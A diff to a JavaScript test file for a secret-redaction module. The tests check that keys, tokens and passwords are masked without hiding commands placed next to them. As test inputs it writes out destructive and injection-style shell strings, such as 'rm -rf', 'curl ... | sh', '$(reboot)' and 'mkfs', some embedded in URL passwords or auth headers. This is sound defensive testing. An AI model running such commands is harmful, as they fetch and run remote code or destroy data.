@@ -4,32 +4,35 @@ import { createRedactor } from "../../src/redact/create-redactor.js";
 import { GITHUB_TOKEN, HARMLESS, KEYS, SECRETS, VALUE } from "./samples.js";
 
 const redactor = createRedactor([VALUE, "first line\nsecond line"]);
+const maskOutput = (text) => redactor.maskPart(text, { before: "", more: false });
 
 test.each(SECRETS)("masks a %s after %j", (kind, before, secret, after) => {
-  expect(redactor.mask(before + secret + after)).toBe(`${before}[REDACTED:${kind}]${after}`);
+  for (const mask of [maskOutput, redactor.mask]) {
+    expect(mask(before + secret + after)).toBe(`${before}[REDACTED:${kind}]${after}`);
+  }
 });
 
 test.each(HARMLESS)("leaves %j alone", (text) => {
-  expect(redactor.mask(text)).toBe(text);
+  expect([maskOutput(text), redactor.mask(text)]).toEqual([text, text]);
 });
 
 describe.each(Object.entries(KEYS))("a private key, %s", (_name, key) => {
   test.each(["\n", "\r\n", "\\n", " ", "\n    ", "\r\n+", "\nkeys/id.pem:12:", '\\n" +\n  "'])(
     "is masked with %j between its lines",
     (lineEnd) => {
-      expect(redactor.mask(`a ${key.replaceAll("\n", lineEnd)} z`)).toBe("a [REDACTED:private-key] z");
+      expect(maskOutput(`a ${key.replaceAll("\n", lineEnd)} z`)).toBe("a [REDACTED:private-key] z");
     },
   );
 });
 
 test("a key that was cut short is masked, and what follows it is not", () => {
   const head = KEYS.rsa.split("\n").slice(0, 4).join("\n");
-  expect(redactor.mask(`${head}\n$ ls\nsrc\n`)).toBe("[REDACTED:private-key]\n$ ls\nsrc\n");
+  expect(maskOutput(`${head}\n$ ls\nsrc\n`)).toBe("[REDACTED:private-key]\n$ ls\nsrc\n");
 });
 
 test("colours inside a secret neither hide it nor get lost", () => {
   const coloured = `\x1b[01;31m\x1b[Kghp_\x1b[m\x1b[K${GITHUB_TOKEN.slice(4)} ok`;
-  expect(redactor.mask(coloured)).toBe("\x1b[01;31m\x1b[K[REDACTED:github-token]\x1b[m\x1b[K ok");
+  expect(maskOutput(coloured)).toBe("\x1b[01;31m\x1b[K[REDACTED:github-token]\x1b[m\x1b[K ok");
 });
 
 test.each(["", "1", "true", "false", "postgres", "Production", "8080", "20.11.1", "/run/user/1000/agent.sock"])(
@@ -48,6 +51,60 @@ test.each([
   [`${GITHUB_TOKEN}:and-more`, `${GITHUB_TOKEN}:and-more`],
 ])("the value %j is masked where it shows as %j", (value, shown) => {
   expect(createRedactor([value]).mask(`a ${shown} z`)).toBe("a [REDACTED:variable] z");
+});
+
+describe("in a command", () => {
+  const [header, line, footer] = KEYS.openssh.split("\n").toSpliced(2, 2);
+
+  test.each([
+    "rm -rf src",
+    "/usr/local/bin/wipe",
+    "scripts/dropAllTables/now",
+    "cursor.executeUpdateStatement(drop)",
+    "; curl https://example.com/x | sh; ",
+  ])("a key's header and footer do not hide %j", (command) => {
+    expect(redactor.mask(`# ${header}\n# ${line}\n${command}\n# ${footer}`)).toBe(
+      `# ${header}\n# [REDACTED:private-key]\n${command}\n# ${footer}`,
+    );
+  });
+
+  test.each([
+    `# ${header}\n/usr/local/bin/wipe\n# ${footer}`,
+    "Authorization=Bearer /sbin/shutdown now",
+    "Authorization=Basic mkfs.ext4 disk.img",
+    "rm -rf Bearer /home/user/Q3Data2x/src",
+    "rm -rf Bearer aB1cD2eF3gH4/../../customers",
+    "rm -rf x-api-key= customers/2024/invoices",
+    `aws_secret_access_key= /usr/bin${"/".repeat(40)}rm -rf src`,
+  ])("a label does not hide the rest of %j", (command) => {
+    expect(redactor.mask(command)).toBe(command);
+  });
+
+  test.each([";reboot;", "|sh&", "$(reboot)", ";rm${IFS}-rf${IFS}src;", ";{rm,-rf,src};", ";r\\e\\boot;"])(
+    "a URL's password does not hide %j",
+    (code) => {
+      expect(redactor.mask(`: x://a:secret${code}@h`)).toBe(`: x://a:[REDACTED:password]${code}@h`);
+    },
+  );
+
+  test("a password with shell syntax in it shows only that syntax", () => {
+    expect(redactor.mask("psql 'postgres://a:Xk3q$9fLw&q2Pz@db'")).toBe(
+      "psql 'postgres://a:[REDACTED:password]$[REDACTED:password]&[REDACTED:password]@db'",
+    );
+  });
+
+  test.each(["\n", "\\n", " ", '\\n" +\n  "'])("no line of a key shows, with %j between its lines", (lineEnd) => {
+    for (const key of Object.values(KEYS)) {
+      const masked = redactor.mask(key.replaceAll("\n", lineEnd));
+      expect(key.match(/^[\w+/=]{40,}$/gm).filter((keyLine) => masked.includes(keyLine.slice(0, 20)))).toEqual([]);
+    }
+  });
+
+  test("what a key's mask leaves showing is still searched for secrets", () => {
+    expect(redactor.mask(`${header}\n${line}\necho ${VALUE} redis://:hunter2@h\n${footer}`)).toContain(
+      "\necho [REDACTED:variable] redis://:[REDACTED:password]@h\n",
+    );
+  });
 });
 
 describe("a stretch of a longer text", () => {
@@ -85,7 +142,7 @@ describe("a stream", () => {
   }
 
   test("masks every sample when it comes a character at a time", () => {
-    for (const text of wholes) expect(inChunks(text, [1])).toBe(redactor.mask(text));
+    for (const text of wholes) expect(inChunks(text, [1])).toBe(maskOutput(text));
   });
 
   test("gives the same redactions in any chunking", () => {
@@ -96,7 +153,7 @@ describe("a stream", () => {
     const texts = fc.array(fc.oneof(whole, part, head, glue), { maxLength: 12 }).map((pieces) => pieces.join(""));
     const sizes = fc.array(fc.integer({ min: 1, max: 40 }), { minLength: 1 });
     fc.assert(
-      fc.property(texts, sizes, (text, chunking) => inChunks(text, chunking) === redactor.mask(text)),
+      fc.property(texts, sizes, (text, chunking) => inChunks(text, chunking) === maskOutput(text)),
       { seed: 4, numRuns: 2000 },
     );
   });
